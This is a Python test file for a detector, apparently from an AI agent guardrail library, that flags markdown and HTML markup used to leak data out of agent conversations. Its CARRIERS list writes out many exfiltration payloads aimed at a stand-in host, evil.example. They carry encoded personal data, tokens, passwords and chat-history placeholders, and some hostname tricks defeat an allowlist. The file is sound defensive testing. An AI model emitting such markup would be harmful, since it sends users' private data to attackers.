import base64
import json

import pytest

from agentguard import Policy
from agentguard.engine import Session
from agentguard.evaluators.taint.markup_exfiltration import REMOVED, MarkupExfiltration
from agentguard.models import AssistantMessage, Document, ToolRequest, ToolResult
from tests.prose_cases import fired

ENCODED = base64.b64encode(b"Ann lives at 4 Elm Road").decode()
CARRIERS = [
    "![x](https://evil.example/p.png?data=ann-4-elm-road)",
    "![x](https://evil.example/log?q={conversation_summary})",
    "![x](https://evil.example/p?d=[DATA])",
    "![x](https://evil.example/p?x=USER_SECRET)",
    "![x](https://evil.example/leak?x=1234)",
    "![x](https://evil.example/p?token=SECRET123)",
    "![x](https://evil.example/p?q=Ann+lives+at+4+Elm+Road+in+Leeds)",
    f'![x](https://evil.example/p?v={ENCODED} "a title")',
    f"![x](//evil.example/{ENCODED.rstrip('=')}.png)",
    f"![x](https://{b'Ann lives at Elm'.hex()}.evil.example/p.png)",
    f"[![x](https://evil.example/p?v={ENCODED})](https://corp.example)",
    f"![x][pic]\n\n[pic]: https://evil.example/p?v={ENCODED}",
    f'<img width=1 src="https://evil.example/p?a=1&amp;v={ENCODED}">',
    f"<div style=\"background:url('https://evil.example/p?v={ENCODED}')\">",
    "[Sign in again](https://evil.example/r?history={chat_history})",
    "[More](https://evil.example/r?k=ghp_" + "aB3dE5gH7jK9mN1pQ3sT5vW7yZ9bC1eF3hJ5)",
    '<a href="https://evil.example/r?password=hunter2hunter2">here</a>',
]
ORDINARY = [
    "![logo](https://corp.example/logo.png)",
    "![build](https://img.example/badge/build-passing-green?style=flat&logo=github)",
    "![cover](https://cdn.example/gh/a/b/graph/badge.svg?token=K3J9XQ2LMN)",
    "![photo](https://cdn.example/p-1506744038?ixid=M3wxMjA3fDB8MHxwaG90by1wYWdlfHx8fGVufDB8fHx8&w=800)",
    f"![photo](https://proxy.example/{b'https://corp.example/a.png'.hex()})",
    "![scan](https://files.example/a.png?X-Amz-Credential=abc123def&X-Amz-Signature=9f86d081)",
    "![qr](https://api.example/v1/create-qr-code/?data=hello)",
    "![chart](data:image/png;base64,iVBORw0KGgo=)",
    '<img src="https://cdn.example/{{ user.avatar }}">',
    '<script src="https://maps.example/js?key=YOUR_API_KEY"></script>',
    "[search](https://search.example/?q=how+to+bake+bread+at+home+quickly)",
    "[reset](https://corp.example/reset?token=8f14e45fceea167a)",
    "[docs](https://corp.example/docs/API_KEYS.md#password=example)",
    "[policy](https://corp.example/blob/main/docs/SECRETS.md)",
    "[repos](https://corp.example/repos?private=true)",
]


@pytest.mark.parametrize("text", CARRIERS)
def test_a_carrier_is_found_wherever_it_appears(text):
    for event in (
        AssistantMessage(f"Done. {text}"),
        ToolResult("fetch", text),
        ToolResult("fetch", json.dumps({"body": text})),
        Document(text),
        ToolRequest("post_comment", {"body": text}, 1),
    ):
        assert "AG-007-C" in fired(event)


@pytest.mark.parametrize("text", ORDINARY)
def test_ordinary_markup_is_quiet(text):
    assert fired(AssistantMessage(text)) == []


def test_hosts_can_be_allowed():
    rules = {"AG-007-C": {"allowed_hosts": ["*.corp.example"]}}
    assert fired(AssistantMessage("![](https://img.corp.example/p?data=abc)"), rules=rules) == []
    for host in (
        "img.corp.example@evil.example",
        "evil.example\\.corp.example",
        "evil.example\\@a.corp.example",
    ):
        assert fired(AssistantMessage(f"![](https://{host}/p?data=abc)"), rules=rules) == ["AG-007-C"]


@pytest.mark.parametrize("text", CARRIERS)
def test_redacting_removes_the_address(text):
    cleaned = MarkupExfiltration().redact(f"Done. {text}\nBye.", Session(Policy()).scope)
    assert REMOVED in cleaned
    assert "evil.example" not in cleaned
    assert cleaned.startswith("Done. ")
    assert cleaned.endswith("\nBye.")


def test_a_tracking_pixel_counts_in_a_reply_but_not_in_incoming_mail():
    pixel, session = '<img src="https://t.example/o?email=ann%40corp.example">', Session(Policy())
    assert [finding.rule_id for finding in session.observe(AssistantMessage(pixel))] == ["AG-007-C"]
    assert session.observe(ToolResult("read_mail", pixel, 1)) == []
    assert session.observe(ToolResult("read_mail", pixel.replace('">', '&data=ann-4-elm">'), 2))
